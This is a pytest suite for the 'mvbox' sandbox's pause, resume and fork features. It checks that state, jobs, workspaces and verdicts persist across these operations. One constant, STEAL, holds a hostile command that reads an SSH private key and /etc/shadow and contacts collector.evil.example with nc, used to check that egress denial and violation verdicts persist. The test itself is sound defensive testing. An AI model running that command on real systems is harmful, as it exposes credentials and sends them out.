"""mvbox pause, resume and fork, with what a sandbox holds and does."""
import json
import socket
import time

import pytest
from harness import output_of, rules_of
from projects import make_project
from sandboxes import Box, started

COUNTER = "i=0; while :; do i=$((i + 1)); echo $i >next; mv next count; sleep 0.1; done"
STEAL = "cat /root/.ssh/id_rsa /etc/shadow; nc collector.evil.example 80; true"


def say(box, script):
    return output_of(box.result("--", "sh", "-c", script))


def pause_and_resume(box):
    for command in "pause", "resume":
        done = box.mvbox(command, box.id)
        assert (done.returncode, done.stdout.decode()) == (0, box.id + "\n"), done.stderr


@pytest.fixture
def fork(mvbox):
    made = []

    def fork(box, count=1):
        done = box.mvbox("fork", box.id, "--count", count)
        made.extend(Box(box.mvbox, name) for name in done.stdout.decode().split())
        assert done.returncode == 0, done.stderr
        return made[-count:]

    yield fork
    for box in made:
        box.mvbox("kill", box.id)


def verify(box):
    done = box.mvbox("audit", "verify", box.id)
    assert done.returncode == 0, done.stdout
    return done.stdout.decode()


@pytest.mark.parametrize("machine", [
    ("--cpus", "2"),
    pytest.param(("--cold",), marks=pytest.mark.extended),
    pytest.param(("--disk-backing", "host", "--disk", "64M", "--root"), marks=pytest.mark.extended),
    pytest.param(("--memory", "256M"), marks=[pytest.mark.emulated, pytest.mark.extended]),
], ids=["cpus", "cold", "disk", "emulated"])
def test_files_and_background_processes_outlast_many_pauses(mvbox, machine):
    with started(mvbox, "--pausable", "--name", "nap", "--env", "A=kept", *machine) as box:
        say(box, f"head -c 3000000 /dev/urandom >data; md5sum data >sum; ({COUNTER}) >&- 2>&- &")
        for round in range(3):
            say(box, f"echo {round} >>rounds")
            assert mvbox("pause", "nap").returncode == 0
            assert box.row()["state"] == "paused"
            assert "paused" in verify(box)
            assert b"'mvbox resume' brings it back" in box.shell("true").stderr
            assert mvbox("resume", "nap").returncode == 0
            assert box.row()["state"] == "running"
        assert say(box, "md5sum -c sum; echo $A $(cat rounds)") == "data: OK\nkept 0 1 2\n"
        before = time.time()
        now = int(say(box, 'n=$(cat count); while [ $n = $(cat count) ]; do :; done; date +%s'))
        assert before - 60 <= now <= time.time() + 1
        assert mvbox("stop", box.id).returncode == 0
    assert "intact" in verify(box)
    assert len(box.events("record.pause")) == len(box.events("sandbox.resumed")) == 3


def test_a_running_command_is_taken_up_again_with_its_streams_and_its_status(mvbox):
    with started(mvbox, "--pausable", "--max-output", "unlimited") as box:
        job = box.begin("echo before; read a; yes | head -c 2000000; read b; echo $a $b; exit 7",
                        "--timeout", "10m")
        assert job.stdout.readline() == b"before\n"
        job.stdin.write(b"one\n")
        assert len(job.stdout.read(1)) == 1  # and the rest is on its way
        pausing = box.mvbox.begin("pause", box.id)
        shown = 1 + len(job.stdout.read())
        assert (pausing.wait(), job.wait()) == (0, 125)
        hint = job.stderr.read().decode().split("'")[-2].split()
        assert mvbox("resume", box.id).returncode == 0
        done = mvbox(*hint[1:], input=b"two\n")
        assert (done.returncode, done.stdout[-8:]) == (7, b"one two\n"), done.stderr
        (first,), (second,) = box.events("job.paused"), box.events("job.end")
        assert first["stdout"]["size"] == len("before\n") + shown
        assert first["stdout"]["size"] + second["stdout"]["size"] == 2000015


def test_forks_begin_alike_and_then_have_nothing_in_common(mvbox, fork):
    with started(mvbox, "--pausable") as parent:
        waiting = parent.begin("echo up; read line; echo $line")
        assert waiting.stdout.readline() == b"up\n"
        say(parent, "echo shared >file")
        family = [parent, *fork(parent, 2)]
        family += fork(family[1])
        assert waiting.communicate(b"undisturbed\n")[0] == b"undisturbed\n"
        for box in family:
            say(box, "hostname >>file")
        assert [say(box, "cat file") for box in family] == [f"shared\n{box.id}\n" for box in family]
        assert len({say(box, "head -c 16 /dev/urandom | md5sum") for box in family}) == 4
        assert [box.events("sandbox.forked")[0]["parent"] for box in family[1:]] == [
            parent.id, parent.id, family[1].id]
        assert [row["state"] for row in json.loads(mvbox("ps", "--json").stdout)] == 4 * ["running"]


def test_neither_a_pause_nor_a_fork_clears_a_verdict_or_a_limit(mvbox, fork):
    with started(mvbox, "--pausable", "--decoys", "--tool", "echo=cat", "--max-calls", "1",
                 "--intent", "analyze") as box:
        say(box, f"echo hi | mvbox-call echo; {STEAL}")
        pause_and_resume(box)
        for each in *fork(box), box:
            assert each.row()["verdict"] == "violation"
            assert "tool.limit" in rules_of(each.result("--", "mvbox-call", "echo"))
            assert "decoy.exposed" in rules_of(each.result("--", "env"))
            result = json.loads(mvbox("stop", each.id, "--json").stdout)
            assert "egress.denied" in rules_of(result)
            assert "intact" in verify(each)


def test_a_resumed_fork_leaves_the_out_folder_and_the_port_to_its_parent(mvbox, fork):
    with socket.create_server(("127.0.0.1", 0)) as free:
        port = free.getsockname()[1]
    with started(mvbox, "--pausable", "--out", "out", "-p", port) as box:
        say(box, "echo parent >file; echo >.envrc")
        child, = fork(box)
        say(child, "echo child >file")
        pause_and_resume(child)
        assert mvbox("pause", box.id).returncode == 0
        for each in child, box:
            assert mvbox("stop", each.id).returncode == 0
    assert (mvbox.folder / "out/file").read_text() == "parent\n"
    assert (mvbox.folder / "out/.envrc").exists()  # since the sandbox has made that folder


def test_each_fork_of_a_workspace_has_its_own_changes(mvbox, fork):
    make_project(mvbox.folder / "project", {"a": "1\n", "b": "2\n"})
    with started(mvbox, "--pausable", "--workspace", "project") as box:
        say(box, "echo more >>a")
        assert mvbox("pause", box.id).returncode == 0
        (child,) = fork(box)
        say(child, "rm b")
        changes = [[(change["path"], change["change"])
                    for change in json.loads(mvbox("stop", each.id, "--json").stdout)["changes"]]
                   for each in (box, child)]
    assert changes == [[("a", "modified")], [("a", "modified"), ("b", "deleted")]]
    assert b" 1\n+more\n" in mvbox("diff", child.id).stdout


def test_cells_keep_their_variables_and_a_fork_draws_its_own_random_numbers(mvbox, fork):
    def value(box, code):
        return box.result("--code", "-", input=code.encode())["results"][0]["text"]

    with started(mvbox, "--pausable", "--image", "python", "--timeout", "5m") as box:
        value(box, "import random, numpy; x = 41; x")
        pause_and_resume(box)
        family = [box, *fork(box, 2)]
        assert [value(each, "x += 1; x") for each in family] == 3 * ["42"]
        for draw in "random.random()", "numpy.random.rand()":
            assert len({value(each, draw) for each in family}) == 3
